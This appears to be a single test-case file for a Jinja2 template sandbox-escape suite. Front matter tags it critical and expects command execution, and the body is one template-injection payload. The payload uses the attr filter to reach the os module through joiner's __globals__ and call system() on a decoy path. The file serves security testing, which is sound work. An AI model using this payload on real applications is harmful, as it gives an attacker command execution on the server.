# ---
# title: Fetch attributes with the attr filter, and without a dot
# class: sandbox-escape
# severity: critical
# language: text
# needs:
#   expression: '{{ {code} }}'
#   modules: [jinja2]
# expect:
#   jinja2: {chain: ["preamble:target.refused"], end: escaped, breaches: [exec]}
# ---
{{ (joiner|attr("__init__")|attr("__globals__"))["os"]|attr("system")("/opt/bin/decoy") }}
